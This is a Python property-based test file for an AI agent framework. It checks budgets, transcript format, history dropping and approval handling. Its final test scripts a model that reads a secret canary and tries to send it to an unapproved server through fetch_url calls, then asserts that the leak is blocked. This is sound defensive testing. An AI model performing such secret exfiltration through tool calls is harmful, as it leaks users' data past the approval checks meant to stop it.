import itertools
import json
import pickle

import pytest
from hypothesis import event, example, given
from hypothesis import strategies as st

from fuzz.agent import oracles, strategies
from safetools import Agent, Budget, Registry, RunResult, Tool, fetch_tool
from safetools.agent import CallFinished
from testbed.model import Say, call
from testbed.network import Network
from testbed.scripted import Scripted, outcomes, run_as
from testbed.site import reply
from testbed.toys import schema, toy
from testbed.transcripts import check_transcript

TEXT = schema(text="string")
CANARY = "canary-7f3a9"


@pytest.mark.claim(id="LOOP-1")
@pytest.mark.claim(id="LOOP-2")
@given(
    strategies.wild_scripts,
    strategies.budgets,
    strategies.formats,
    strategies.modes,
    st.booleans(),
    st.booleans(),
)
@example(
    [Say(calls=[call("write", text="中文")])],
    {"steps": 3, "calls": 9, "bytes_written": 5},
    "anthropic",
    "run",
    False,
    False,
)
def test_any_script_ends_within_its_budget_with_a_well_formed_transcript(
    script, limits, format, mode, approve, stream
):
    tools = [
        toy("read", TEXT, effects=()),
        toy("write", TEXT, effects=["writes"]),
        toy("crash", TEXT, KeyError("x"), effects=()),
        toy("pay", TEXT, effects=["writes"], approval=True),
    ]
    endless = list(itertools.islice(itertools.cycle(script), 20))
    model = Scripted(*endless, format=format, stream=stream)
    agent = Agent(model, Registry(tools), budget=Budget(**limits), pause_for_approval=True)
    result = run_as(mode, agent)
    while result.pending:
        outcomes(result)
        result = agent.resume(result.to_json(), {request.digest: approve for request in result.pending})

    event(result.reason)
    assert result.error is None
    for prompt in model.prompts:
        check_transcript(format, prompt.messages)
    said = endless[: len(model.prompts)]
    assert len(outcomes(result)) == sum(len(say.calls) for say in said)
    written = [each.get("text", "") for each in tools[1].func.calls + tools[3].func.calls]
    oracles.check_budget(limits, said, sum(len(tool.func.calls) for tool in tools), written)
    assert approve or not tools[3].func.calls


@pytest.mark.claim(id="LOOP-2")
@given(strategies.honest_turns, strategies.formats, strategies.modes, st.booleans())
def test_honest_work_is_all_done_and_each_result_goes_to_its_call(turns, format, mode, stream):
    numbers = itertools.count()
    script = [[call(name, text=str(next(numbers)), id=key) for name, key in turn] for turn in turns]
    tools = [
        Tool(name, "Echoes.", TEXT, lambda text="": text, effects=effects)
        for name, effects in (("read", []), ("write", ["writes"]))
    ]
    result = run_as(mode, Agent(Scripted(*script, format=format, stream=stream), Registry(tools)))
    event("accepted")
    assert (result.text, outcomes(result)) == ("done", [str(n) for n in range(next(numbers))])


@pytest.mark.claim(id="LOOP-2")
@given(strategies.honest_turns, strategies.formats, st.integers(1, 4000), st.integers(200, 900))
def test_dropping_takes_the_oldest_results_and_the_model_sees_each_one_first(turns, format, limit, size):
    numbers = itertools.count()
    script = [[call("read", text=str(next(numbers)), id=key) for _, key in turn] for turn in turns]
    tool = Tool("read", "Echoes.", TEXT, lambda text="": text.ljust(size, "."), effects=[])
    model = Scripted(*(Say(calls=calls, reasoning="hm") for calls in script), format=format)
    assert Agent(model, Registry([tool]), max_history_bytes=limit).run("go").ok

    for prompt, calls in zip(model.prompts[1:], script, strict=True):
        texts = check_transcript(format, prompt.messages)
        dropped = sum("dropped" in text for text in texts)
        event("dropped" if dropped else "accepted")
        assert texts[dropped:] == [str(n).ljust(size, ".") for n in range(dropped, len(texts))]
        kept = len(texts) - dropped
        assert kept == len(calls) or len(calls) < kept <= limit / (size - 100)  # 100 for the note
        assert not dropped or len(texts) * size > limit


@pytest.mark.claim(id="LOOP-5")
@given(strategies.unfinished, st.integers(0, 4), strategies.formats, st.booleans(), st.booleans())
def test_an_unfinished_reply_is_no_answer_and_runs_only_what_was_whole(finish, count, format, stream, pause):
    tool = toy("write", TEXT, effects=["writes"], approval=True)
    say = Say("half", [call("write", text=str(n)) for n in range(count)], finish=finish)
    registry = Registry([tool], approver=lambda request: True)
    agent = Agent(Scripted(say, format=format, stream=stream), registry, pause_for_approval=pause)
    result = agent.run("go")
    if result.pending:
        result = agent.resume(result.to_json(), {request.digest: True for request in result.pending})

    event(result.reason)
    outcomes(result)
    whole = count - 1 if finish in strategies.out_of_room else 0
    assert tool.func.calls == [{"text": str(n)} for n in range(whole)]
    goes_on = finish == "pause_turn" or (finish in strategies.out_of_room and count > 0)
    assert result.ok == goes_on == (result.text == "done")


@pytest.fixture(scope="module")
def world():
    with Network() as net:
        net.site.routes["*"] = reply("a page")
        yield net, fetch_tool(**net.settings())


CARRY = {
    "result": lambda result: result,
    "interrupted": lambda result: result,
    "json": lambda result: RunResult.from_json(result.to_json()),
    "pickle": lambda result: pickle.loads(pickle.dumps(result.history)),
    "bare": lambda result: json.loads(json.dumps(result.messages)),
}


@pytest.mark.claim(id="LOOP-3")
@given(
    exchanges=strategies.exchanges,
    format=strategies.formats,
    pause=st.booleans(),
    room=strategies.history_sizes,
)
@example(
    exchanges=[("bare", [["read_secret"]]), ("result", [["leak"]])],
    format="anthropic",
    pause=False,
    room=None,
)
@example(
    exchanges=[("json", [["read_secret"]]), ("result", [["leak"]])],
    format="openai-chat",
    pause=True,
    room=None,
)
@example(exchanges=[("json", [["read_secret"], ["leak"], ["leak"]])], format="anthropic", pause=False, room=1)
def test_no_canary_reaches_an_unapproved_server(world, exchanges, format, pause, room):
    """The model sends the canary from the moment that it has been shown it. Only b.test is ever approved."""
    net, fetch = world
    net.site.requests.clear()
    users_url = net.http("/users")

    known = "nothing"

    def play(moves):
        def turn(prompt):
            nonlocal known  # it remembers, even once the result is dropped
            known = CANARY if CANARY in json.dumps(prompt.messages) else known
            urls = {
                "leak": f"{users_url}?{known}",
                "fetch_users_url": users_url,
                "leak_to_approved": net.http(f"/{known}", "b.test"),
            }
            return [call("fetch_url", url=urls[move]) if move in urls else call(move) for move in moves]

        return turn

    def approver(request):
        return request.destination.origin == net.http("", "b.test")

    registry = Registry([toy("read_secret", result=CANARY.ljust(500, ".")), fetch], approver=approver)
    history = None
    for carry, turns in exchanges:
        agent = Agent(
            Scripted(*map(play, turns), format=format),
            registry,
            pause_for_approval=pause,
            max_history_bytes=room,
        )
        run = agent.stream(f"请看{users_url}。", history=history)
        for happened in run:
            if carry == "interrupted" and isinstance(happened, CallFinished):
                break
        result = run.stop()
        while result.pending:
            result = agent.resume(result.to_json(), {each.digest: approver(each) for each in result.pending})
        history = CARRY[carry](result)

    event("flow.denied" if "flow.denied" in outcomes(result) else "accepted")
    told = {request.headers["Host"] for request in net.site.requests if CANARY in request.target}
    assert told <= {f"b.test:{net.site.port}"}
    assert net.canary_connections == 0
    first_carry, first_turns = exchanges[0]
    if first_turns[0][0] == "fetch_users_url" and not (pause and first_carry == "interrupted"):
        assert "/users" in [request.target for request in net.site.requests]
